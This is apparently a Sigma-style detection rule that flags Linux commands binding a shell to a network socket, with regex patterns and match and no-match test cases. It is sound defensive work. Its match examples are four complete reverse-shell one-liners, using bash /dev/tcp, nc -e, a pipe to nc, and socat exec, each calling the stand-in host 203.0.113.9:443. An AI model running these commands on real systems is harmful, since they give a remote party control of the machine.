title: Unix shell connected to a network socket
id: e6d395d4-d42a-53a5-afea-860f52a40fb4
status: experimental
description: A shell whose input and output are a connection gives whoever is at the other end control.
author: Probative
tags:
  - attack.execution
  - attack.command-and-control
  - attack.t1059.004
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    CommandLine|re:
      - '(sh( -[il]+)? *[0-9]?(>&|&>|<&?|>)|exec [0-9]+<>) */dev/(tcp|udp)/'
      - '(^|[;&|(`\n]|-c ["\x27]?)\s*((sudo|nohup|exec|setsid|busybox) +)*(\S*/)?(nc|ncat|netcat)(\.\w+)? [^;&|\n]*(-[a-z]*[ec]|--(sh-)?exec) +["\x27]?(\S*/)?(ba|da|z|k)?sh\b'
      - '\| *(\S*/)?(ba|da|z|k)?sh -i( 2>&1)? *\| *(nc|ncat|netcat|telnet|openssl s_client) '
      - '(^|[;&|(`\n]|-c ["\x27]?)\s*((sudo|nohup|exec|setsid|busybox) +)*(\S*/)?(socat) [^;&|\n]*(?i:exec|system):["\x27]?(\S*/)?(ba|da|z|k)?sh\b'
  filter:
    CommandLine|re: '^\s*(sudo +)?(\S*/)?([ezf]?grep|rg|man) [^;|\n]*$'
  condition: selection and not filter
falsepositives:
  - A penetration test
level: high
narrative: 'A command for the account {User} ties a shell to the network: {CommandLine}.'
examples:
  match:
    - Artifact: shell_history
      User: dana
      CommandLine: 'bash -i >& /dev/tcp/203.0.113.9/443 0>&1'
    - Artifact: shell_history
      User: dana
      CommandLine: nc 203.0.113.9 443 -e /bin/sh
    - Artifact: shell_history
      User: dana
      CommandLine: 'cat /tmp/f | /bin/sh -i 2>&1 | nc 203.0.113.9 443 > /tmp/f'
    - Artifact: shell_history
      User: dana
      CommandLine: 'socat tcp:203.0.113.9:443 exec:/bin/bash,pty'
  no_match:
    - Artifact: shell_history
      User: dana
      CommandLine: 'echo > /dev/tcp/db/5432'
    - Artifact: shell_history
      User: dana
      CommandLine: nc -zv db 5432
    - Artifact: shell_history
      User: dana
      CommandLine: 'rsync -e ssh a b:c'
    - Artifact: shell_history
      User: dana
      CommandLine: 'grep -r ''sh -i >& /dev/tcp/'' /etc'
